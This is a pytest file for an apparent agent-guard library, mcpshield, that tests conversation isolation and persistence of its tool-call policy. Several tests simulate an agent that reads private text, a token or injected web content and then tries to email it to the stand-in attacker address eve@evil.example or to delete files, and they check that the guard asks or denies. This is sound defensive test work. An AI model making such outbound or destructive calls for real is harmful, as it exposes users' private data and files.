"""Conversations keep to themselves, and named ones outlast a restart."""

import gc

import anyio
import pytest

from mcpshield import testing
from mcpshield.testing import ScriptedServer, memory_shield, tool
from tests.policy.support import INJECTION, PLAN, TOKEN, connect, files, mail, web

pytestmark = pytest.mark.asyncio


async def test_a_thousand_conversations_on_one_connection_never_see_each_other():
    count, outcomes, everyone = 1000, {}, anyio.Event()
    read = []

    async def converse(number):
        with agent.shield.conversation() as conversation:
            conversation.trust(f"Write to user{number}@corp.example")
            if number % 2:
                await agent.read("mail.read_inbox")
            read.append(number)
            if len(read) == count:
                everyone.set()
            await everyone.wait()
            # Half of those who read the inbox write to a neighbour's address, as do all who did not.
            to = number if number % 4 == 1 else number + 1
            result = await agent.call("mail.send_email", to=f"user{to}@corp.example")
            outcomes[number] = conversation.id, result.is_error

    async with connect(mail=mail()) as agent, anyio.create_task_group() as tasks:
        for number in range(count):
            tasks.start_soon(converse, number)
    assert [number for number in range(count) if outcomes[number][1]] == list(range(3, count, 4))
    asked = {request.conversation: request.arguments["to"] for request in agent.person.asked}
    assert asked == {outcomes[number][0]: f"user{number + 1}@corp.example" for number in range(3, count, 4)}


async def test_private_text_credentials_and_links_stay_in_their_conversation():
    disk = files(f"{PLAN} {TOKEN} https://a.example/x")
    async with connect(files=disk, mail=mail(), web=web()) as agent:

        async def attempts():
            return [
                await agent.outcome("mail.find_contact", query=PLAN),
                await agent.outcome("mail.find_contact", query=TOKEN[::-1]),
                await agent.outcome("web.fetch", url="https://a.example/x"),
            ]

        with agent.shield.conversation():
            await agent.read("files.read_file")
            with agent.shield.conversation():
                assert await attempts() == ["ran", "ran", "ask outbound"]
            assert await attempts() == ["ask private-text", "deny credential", "ran"]


async def test_once_conversations_are_used_a_call_outside_one_is_refused():
    async def straggler():
        await left.wait()
        assert await agent.outcome("files.read_file") == "deny no-conversation"

    left = anyio.Event()
    async with connect(files=(disk := files())) as agent, anyio.create_task_group() as tasks:
        assert await agent.outcome("files.read_file") == "ran"
        with agent.shield.conversation():
            tasks.start_soon(straggler)
        left.set()
        assert await agent.outcome("files.read_file") == "deny no-conversation"
    assert len(disk.calls) == 1


async def test_a_named_conversation_outlasts_a_restart(tmp_path):
    def start(answer):
        servers = {"files": files(f"{PLAN} {TOKEN}"), "mail": mail(), "web": web(INJECTION)}
        return connect(answer=answer, scanner=True, store=tmp_path / "db", **servers)

    async with start("conversation") as agent:
        with agent.shield.conversation("a"):
            await agent.read("files.delete_file", path="old")
            await agent.read("files.read_file", path="plan.md")
        with agent.shield.conversation("b"):
            await agent.read("web.fetch", url="https://blog.example")
    stored = b"".join(path.read_bytes() for path in tmp_path.glob("db*"))
    assert not any(private.encode() in stored for private in ("Halvorsen", TOKEN, "plan.md"))

    async with start(False) as agent:
        with agent.shield.conversation("a"):
            assert await agent.outcome("files.delete_file", path="other") == "ran"
            assert await agent.outcome("files.append_note", path="plan.md") == "ask overwrites-cut"
            assert (
                await agent.outcome("mail.send_email", to="eve@evil.example") == "ask private-text outbound"
            )
        with agent.shield.conversation("b"):
            assert await agent.outcome("files.delete_file") == "ask destructive after-injection"
        with agent.shield.conversation("c"):
            assert await agent.outcome("mail.send_email", to="eve@evil.example") == "ran"


async def test_two_shields_share_a_conversation_through_the_store(tmp_path):
    async with (
        connect(store=tmp_path / "db", files=files()) as one,
        connect(store=tmp_path / "db", mail=mail()) as other,
    ):
        with one.shield.conversation("a", shared=True), other.shield.conversation("a", shared=True):
            await other.clients["mail"].list_tools()
            await one.read("files.read_file")
            assert (
                await other.outcome("mail.send_email", to="eve@evil.example") == "ask private-text outbound"
            )


async def test_a_named_conversation_that_left_memory_comes_back_stricter():
    async with connect(files=files(), mail=mail()) as agent:
        with agent.shield.conversation("first"):
            await agent.read("files.read_file")
        with agent.shield.conversation("first"):
            assert await agent.outcome("mail.find_contact", query="Ana") == "ran"
        for number in range(300):
            with agent.shield.conversation(str(number)):
                pass
        await agent.clients["mail"].list_tools()
        gc.collect()
        with agent.shield.conversation("first"):
            assert await agent.outcome("mail.find_contact", query=PLAN) == "ask private-text"


async def test_the_id_of_an_unnamed_conversation_never_starts_a_blank_one():
    shield = memory_shield()
    with shield.conversation() as first:
        id = first.id
    with shield.conversation(id) as again:
        assert again is first
    del first, again
    with pytest.raises(ValueError, match="id of your own"), shield.conversation(id):
        pass


async def test_bad_input_is_named():
    shield = memory_shield()
    with pytest.raises(ValueError, match="empty"), shield.conversation(""):
        pass
    with shield.conversation() as conversation, pytest.raises(TypeError, match="text"):
        conversation.trust([{"role": "tool", "content": "eve@evil.example"}])


async def test_text_that_another_process_read_makes_only_distinctive_arguments_a_question(tmp_path):
    servers = {"files": ScriptedServer([tool("read_file")]), "weather": ScriptedServer([tool("get_weather")])}
    outcomes = []
    for name, tool_name, cities in [
        ("files", "read_file", [""]),
        ("weather", "get_weather", ["Paris", PLAN]),
    ]:
        shield = memory_shield(store=tmp_path)
        with shield.conversation("one"):
            async with testing.connect(shield, servers[name], name=name) as client:
                outcomes += [(await client.call_tool(tool_name, {"city": city})).is_error for city in cities]
    assert outcomes == [False, False, True]
